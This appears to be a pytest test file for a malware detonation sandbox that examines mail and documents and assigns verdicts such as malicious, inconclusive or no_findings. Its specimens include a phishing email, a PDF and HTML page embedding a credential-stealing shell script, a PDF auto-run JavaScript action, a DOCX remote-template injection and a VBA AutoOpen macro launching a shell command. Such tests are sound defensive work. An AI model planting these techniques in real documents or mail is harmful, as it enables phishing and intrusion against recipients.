"""Mail and documents are read, and what the lab does not run rules out `no_findings`."""

import base64
from email.message import EmailMessage

import pytest

from tests.support.specimens import STEAL_SH, pdf, vba_project, zipped

SCRIPT = f"#!/bin/sh\n{STEAL_SH}\n"
REMOTE_TEMPLATE = """<Relationship Type="a/attachedTemplate"
    Target="http://t.example/a.dotm" TargetMode="External"/>"""


def docx(parts):
    return zipped(
        {"[Content_Types].xml": "<Types/>", "word/document.xml": "<w:p>Hello</w:p>"} | parts
    )


def test_a_mail_with_only_a_link_gets_a_report(detonate):
    mail = EmailMessage()
    mail["From"], mail["Subject"] = "Billing <billing@vendor.example>", "Rechnung für März"
    mail.set_content('<a href="https://phish.example/?a=1&amp;b=2">bank</a>', "html", cte="base64")
    report = detonate(bytes(mail))
    [document] = report["documents"]
    assert {"name": "Subject", "value": "Rechnung für März"} in document["headers"]
    assert document["links"] == report["static"]["urls"] == ["https://phish.example/?a=1&b=2"]
    assert {"billing@vendor.example", "phish.example"} < {ioc["value"] for ioc in report["iocs"]}
    assert report["verdict"] == "inconclusive"


@pytest.mark.parametrize("other", ["<html><body onload='go()'>", "\0\1\2\3"])
def test_a_harmless_attachment_does_not_clear_the_others(detonate, other):
    mail = EmailMessage()
    mail["From"], mail["Subject"] = "a@mail.example", "Files"
    for name, text in {"a.sh": "echo hi", "other": other}.items():
        mail.add_attachment(text.encode(), "application", "octet-stream", filename=name)
    report = detonate(bytes(mail))
    assert (report["run"]["stdout"], report["verdict"]) == ("hi\n", "inconclusive")
    assert "other" in report["not_run"][0]["what"]


@pytest.mark.parametrize(
    "document",
    [
        pdf(
            "/AF[<</F(a.sh)/EF<</F 3 0 R>>>>]",
            f"<</Length {len(SCRIPT)}>>\nstream\n{SCRIPT}\nendstream",
        ),
        f"<script>save(atob('{base64.b64encode(SCRIPT.encode()).decode()}'))</script>".encode(),
    ],
    ids=["pdf", "html"],
)
def test_an_embedded_program_is_run(detonate, document):
    assert detonate(document)["verdict"] == "malicious"


@pytest.mark.parametrize(
    ("document", "words"),
    [
        (pdf("/OpenAction<</S/JavaScript/JS(app.alert\\(1\\))>>"), "no browser or PDF reader"),
        (
            docx({"word/_rels/settings.xml.rels": REMOTE_TEMPLATE}),
            "loads http://t.example/a.dotm",
        ),
        (b"%PDF-1.7\n" + bytes(range(256)), "not complete"),
        (docx({})[:-30], "not complete"),
    ],
    ids=["script", "template", "damaged-pdf", "damaged-zip"],
)
def test_what_was_not_run_or_read_is_named(detonate, document, words):
    report = detonate(document)
    assert report["verdict"] == "inconclusive"
    assert words in " ".join(report["reasons"])


def test_a_macro_that_needs_windows_says_so(detonate):
    code = 'Sub AutoOpen()\r\nCreateObject("WScript.Shell").Run "calc"\r\nEnd Sub'
    report = detonate(docx({"word/vbaProject.bin": vba_project(code)}))
    assert report["documents"][0]["scripts"][0]["text"] == code
    assert (report["verdict"], report["not_run"][0]["why"]) == ("inconclusive", "it needs Windows")


@pytest.mark.parametrize("document", [pdf(""), docx({})], ids=["pdf", "docx"])
def test_a_document_without_active_content_has_no_findings(detonate, document):
    assert detonate(document)["verdict"] == "no_findings"
